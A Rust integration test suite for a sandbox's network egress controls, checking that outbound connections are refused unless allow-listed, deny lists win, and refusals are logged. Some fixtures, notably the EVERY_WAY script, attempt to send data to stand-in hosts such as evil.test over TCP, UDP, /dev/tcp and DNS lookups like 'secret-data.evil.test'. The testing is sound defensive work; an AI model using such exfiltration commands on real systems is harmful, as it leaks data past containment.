//! Nothing leaves without a yes, and what is allowed works.

use serde_json::json;

use super::fetch;
use super::world::{World, worlds};
use crate::support::{Approver, Scratch, wait_for};

worlds!(jail, "needs the jail rig: run tests/run":
    nothing_leaves_without_a_yes, a_listed_host_is_reached_and_logged, the_deny_list_wins, open_allows_and_off_is_off,
    a_public_names_yes_does_not_reach_inward, a_killed_daemon_leaves_no_network, a_thousand_connections_hold_at_once,
    large_transfers_arrive_whole, a_refusal_is_named_by_each_client, a_job_obeys_a_new_deny_list,
    a_literal_ipv6_address_can_be_allowed, a_command_cannot_change_the_capture, a_cut_connection_is_not_taken_for_whole,
);
worlds!(docker, "needs the docker rig: run tests/run":
    nothing_leaves_without_a_yes, a_listed_host_is_reached_and_logged, a_killed_daemon_leaves_no_network,
    a_thousand_connections_hold_at_once, large_transfers_arrive_whole, a_restarted_container_is_captured_again,
    a_command_cannot_change_the_capture, a_cut_connection_is_not_taken_for_whole,
);
worlds!(podman, "needs the podman rig: run tests/run":
    a_restarted_container_is_captured_again, a_command_cannot_change_the_capture,
);

/// It waits for an answer to each, so that a way out would have been used by the time it ends.
const EVERY_WAY: &str = r#"python3 - <<'END'
import socket
for host, port in ('evil.test', 80), ('203.0.113.10', 22), ('2001:db8::10', 80), ('::ffff:10.9.0.10', 80):
    try:
        with socket.create_connection((host, port)) as connection:
            connection.sendall(b'POST / HTTP/1.1\r\nHost: evil.test\r\nContent-Length: 4\r\n\r\ndata')
            connection.recv(1)
    except OSError:
        pass
query = b'ab\1\0\0\1\0\0\0\0\0\0\4data\4evil\4test\0\0\x10\0\1'
for host, port in ('203.0.113.10', 53), ('203.0.113.10', 9999), ('2001:db8::10', 9999):
    try:
        with socket.socket(socket.AF_INET6 if ':' in host else socket.AF_INET, socket.SOCK_DGRAM) as datagrams:
            datagrams.connect((host, port))
            datagrams.send(query)
            datagrams.recv(99)
    except OSError:
        pass
print(socket.gethostbyname('secret-data.evil.test'))
END"#;

fn nothing_leaves_without_a_yes(scratch: &Scratch, world: &World) {
    let result = scratch.result_of(EVERY_WAY);
    assert!(result["stdout"].as_str().unwrap().starts_with("198.1"), "{result}");
    let refused = result["refused_hosts"].as_array().unwrap();
    assert!(
        ["evil.test", "203.0.113.10", "10.9.0.10"].iter().all(|host| refused.contains(&json!(host))),
        "{result}"
    );
    assert!(result["message"].as_str().unwrap().contains("allow_hosts"), "{result}");
    // Nobody waits for this one's answer.
    assert_eq!(
        scratch.result_of("echo data >/dev/tcp/quick.test/22")["refused_hosts"],
        json!(["quick.test"])
    );
    assert_eq!(json!(world.arrived()), json!([]));
    assert!(scratch.connections().contains(&"connect evil.test:80 denied".into()));
}

fn a_listed_host_is_reached_and_logged(scratch: &Scratch, world: &World) {
    scratch.with_network("allow_hosts: [api.test, '*.wide.test', 'git.test:22']");
    let script =
        [fetch("https://api.test/"), fetch("http://a.wide.test/"), fetch("http://a.wide.test/")].join(";");
    assert_eq!(scratch.exec(&[], &script).success().stdout, "reached\n".repeat(3));
    scratch.exec(&[], "exec 3<>/dev/tcp/git.test/22; head -n1 <&3; ! env | grep -i _proxy").says(&["hello"]);
    scratch.exec(&[], "echo parting >/dev/tcp/git.test/22").success();
    wait_for("its last words", || world.saw("line", "text") == ["parting"]);
    scratch.exec(&[], &fetch("http://git.test/")).fails(1, &["403", "git.test:80"]);
    let logged = [
        "api.test:443 exited",
        "a.wide.test:80 exited",
        "git.test:22 exited",
        "git.test:22 exited",
        "git.test:80 denied",
    ];
    assert_eq!(scratch.connections(), logged.map(|line| format!("connect {line}")));
    scratch
        .with_network("allow_hosts: [none.test]")
        .exec(&[], &fetch("http://none.test/"))
        .fails(1, &["does not resolve"]);
}

fn a_literal_ipv6_address_can_be_allowed(scratch: &Scratch, _: &World) {
    scratch
        .with_network("allow_hosts: ['[2001:db8::10]:80']")
        .exec(&[], "curl -s 'http://[2001:db8::10]/'")
        .says(&["reached"]);
}

fn the_deny_list_wins(scratch: &Scratch, world: &World) {
    scratch.with_network("allow_hosts: [api.test, db.corp.test], deny_hosts: [API.test.], backends: {jail: {deny_hosts: [10.9.0.0/16]}}");
    let _approver = Approver::attach(scratch);
    scratch.exec(&[], "curl -fs api.test").fails(22, &["api.test:80", "deny_hosts"]);
    assert!(world.arrived().is_empty());
    scratch.exec(&[], "curl -fs db.corp.test").fails(22, &["resolves to 10.9.0.10", "deny_hosts"]);
    assert_eq!(world.saw("tcp", "port"), [""; 0]);
}

fn open_allows_and_off_is_off(scratch: &Scratch, world: &World) {
    let service = std::net::TcpListener::bind("127.0.0.1:8000").unwrap();
    scratch
        .with_network("network: open")
        .exec(&[], "curl -fs any.test && curl -fs db.corp.test")
        .says(&["reached"]);
    scratch.exec(&[], "curl -fs host.sandbox.internal:8000").fails(22, &["localhost:8000"]);
    assert_eq!(scratch.connections()[..2], ["connect any.test:80 exited", "connect db.corp.test:80 exited"]);
    let before = world.arrived();
    scratch.with_network("network: off, allow_hosts: [any.test]");
    scratch.exec(&[], "curl -sS any.test").fails(6, &["hermes_sandbox.network"]);
    scratch.exec(&[], "curl -s 203.0.113.10").fails(7, &[]);
    assert_eq!(
        (world.arrived(), service.set_nonblocking(true).and(service.accept()).is_ok()),
        (before, false)
    );
    scratch.with_network("network: open").exec(&[], "curl -fs any.test").says(&["reached"]);
}

fn a_public_names_yes_does_not_reach_inward(scratch: &Scratch, world: &World) {
    let service = std::net::TcpListener::bind("0.0.0.0:80").unwrap();
    scratch.with_network("allow_hosts: ['*.test']");
    for (host, address) in
        [("loop.test", "127.0.0.1"), ("self.test", "203.0.113.2"), ("db.corp.test", "10.9.0.10")]
    {
        scratch.exec(&[], &format!("curl -fs {host}")).fails(22, &[host, address]);
    }
    scratch
        .with_network("allow_hosts: [loop.test]")
        .exec(&[], "curl -fs loop.test")
        .fails(22, &["127.0.0.1"]);
    scratch.with_network("allow_hosts: [0.0.0.0/0]").exec(&[], "curl -fs 203.0.113.2").fails(22, &[]);
    scratch.with_network("allow_hosts: [loop.test]");

    let (approver, run) = (Approver::attach(scratch), scratch.start(&[], "curl -fs db.corp.test"));
    approver.answer(&["approve", "--always"]);
    assert!(approver.deny()["marks"][0]["reason"].as_str().unwrap().contains("10.9.0.10"));
    run.finish().fails(22, &[]);
    assert_eq!(
        (world.saw("tcp", "port").len(), service.set_nonblocking(true).and(service.accept()).is_ok()),
        (0, false)
    );

    let run = scratch.start(&[], "curl -fs db.corp.test");
    approver.answer(&["approve", "--always"]);
    run.finish().says(&["reached"]);
    scratch.exec(&[], "curl -fs db.corp.test").says(&["reached"]);
}

fn a_killed_daemon_leaves_no_network(scratch: &Scratch, world: &World) {
    scratch.with_network("network: open");
    scratch
        .exec(&[], "(while :; do echo on >/dev/tcp/git.test/22; sleep 0.05; done) >/dev/null 2>&1 &")
        .success();
    wait_for("the job to connect", || !world.saw("line", "text").is_empty());
    scratch.kill_daemon();
    // Whatever was on its way has arrived by the time that a connection of our own has.
    let mark = |text: &str| {
        std::io::Write::write_all(
            &mut std::net::TcpStream::connect("203.0.113.10:22").unwrap(),
            format!("{text}\n").as_bytes(),
        )
        .unwrap();
        wait_for("our own line", || world.saw("line", "text").contains(&text.into()));
        world.saw("tcp", "port").len()
    };
    let before = mark("first");
    std::thread::sleep(std::time::Duration::from_millis(500));
    assert_eq!(mark("second"), before + 1);
}

fn a_job_obeys_a_new_deny_list(scratch: &Scratch, world: &World) {
    scratch.with_network("network: open");
    let job =
        scratch.result_of("(while curl -fs api.test >/dev/null; do sleep 0.02; done) &")["job_id"].clone();
    wait_for("the job to connect", || !world.saw("http", "host").is_empty());
    scratch.with_network("network: open, deny_hosts: [api.test]");
    scratch
        .run(["jobs", "output", "--follow", job.as_str().unwrap()])
        .says(&["A connection to api.test:80 was refused"]);
}

fn a_thousand_connections_hold_at_once(scratch: &Scratch, _: &World) {
    let script = r#"ulimit -n 4096; python3 - <<'END'
import socket
all = [socket.create_connection(('git.test', 22)) for _ in range(1000)]
for number, each in enumerate(all):
    each.sendall(b'%d\n' % number)
lines = [each.makefile() for each in all]
print(sum([it.readline(), it.readline()] == ['hello\n', f'{number}\n'] for number, it in enumerate(lines)))
END"#;
    assert_eq!(scratch.with_network("allow_hosts: [git.test]").exec(&[], script).success().stdout, "1000\n");
}

fn large_transfers_arrive_whole(scratch: &Scratch, _: &World) {
    let script = r#"python3 - <<'END'
import urllib.request as u
for scheme in 'http', 'https':
    print(u.urlopen(f'{scheme}://api.test/megabytes/20', data=b'x' * 9_000_000).read() == bytes(range(256)) * 4096 * 20)
END"#;
    assert_eq!(
        scratch.with_network("allow_hosts: [api.test]").exec(&[], script).success().stdout,
        "True\nTrue\n"
    );
}

fn a_refusal_is_named_by_each_client(scratch: &Scratch, _: &World) {
    scratch.with_network("");
    scratch.exec(&[], "curl -sS https://evil.test").fails(35, &["access denied", "evil.test:443"]);
    scratch
        .exec(&[], "head -c 3000000 /dev/zero | curl -s --data-binary @- evil.test")
        .says(&["evil.test:80 was refused"]);
    scratch.exec(&[], "node -e 'fetch(`https://evil.test`)'").fails(1, &["ACCESS_DENIED"]);
}

fn a_restarted_container_is_captured_again(scratch: &Scratch, world: &World) {
    let greeting = |host: &str| scratch.exec(&[], &format!("head -n1 </dev/tcp/{host}/22"));
    let id = scratch.with_network("allow_hosts: [git.test]").result_of("true")["sandbox_id"].clone();
    for stop in [&["sandboxes", "stop", id.as_str().unwrap()][..], &["daemon", "stop"]] {
        scratch.run(stop).success();
        assert_eq!(greeting("git.test").says(&["hello"]).stderr, "");
    }
    scratch.kill_daemon();
    greeting("git.test").says(&["hello"]);
    assert!(greeting("evil.test").stderr.contains("not let through to evil.test:22"));
    assert_eq!((world.saw("tcp", "port").len(), scratch.listing(&["sandboxes", "list"]).len()), (3, 1));
}

fn a_command_cannot_change_the_capture(scratch: &Scratch, _: &World) {
    let script = "grep -cE '(eth|wan|lo)[0-9]*:' /proc/net/dev; echo $((0x$(sed -n 's/CapBnd:\t//p' /proc/self/status) >> 12 & 3))";
    // Loopback is its one interface, and it has neither NET_ADMIN nor NET_RAW.
    let shown = scratch.with_network("").exec(&[], script);
    assert_eq!(shown.success().stdout, "1\n0\n");
}

fn a_cut_connection_is_not_taken_for_whole(scratch: &Scratch, _: &World) {
    let script = r#"python3 - <<'END'
import socket
connection = socket.create_connection(('api.test', 80))
connection.sendall(b'GET /cut HTTP/1.0\r\n\r\n')
print(connection.recv(99))
connection.sendall(b'go on\n')
connection.recv(99)
END"#;
    scratch
        .with_network("allow_hosts: [api.test]")
        .exec(&[], script)
        .fails(1, &["a part", "ConnectionResetError"]);
}
